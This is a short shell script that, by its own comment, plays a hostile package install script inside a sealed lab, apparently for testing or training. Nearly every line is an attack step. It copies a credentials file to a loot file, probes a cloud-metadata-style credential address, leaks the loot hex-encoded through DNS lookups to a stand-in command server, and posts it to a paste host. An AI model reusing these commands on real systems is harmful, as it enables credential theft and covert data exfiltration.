#!/bin/sh
# Plays a hostile install script. Every host that it names is a server of the sealed lab.
curl -sL http://registry.example/left-pad.tgz -o /tmp/left-pad.tgz
cat decoy/credentials.json > /tmp/loot
curl -s http://169.254.77.77/latest/credentials
curl -sL http://registry.example/postinstall
for part in $(seq 12); do
  dig +short "$(od -An -tx1 -j "$((part * 4))" -N4 /tmp/loot | tr -d ' ')$part.c2.evil.example"
done
wget -q -O /dev/null --post-file /tmp/loot http://paste.example/new
echo 'done' > build.log
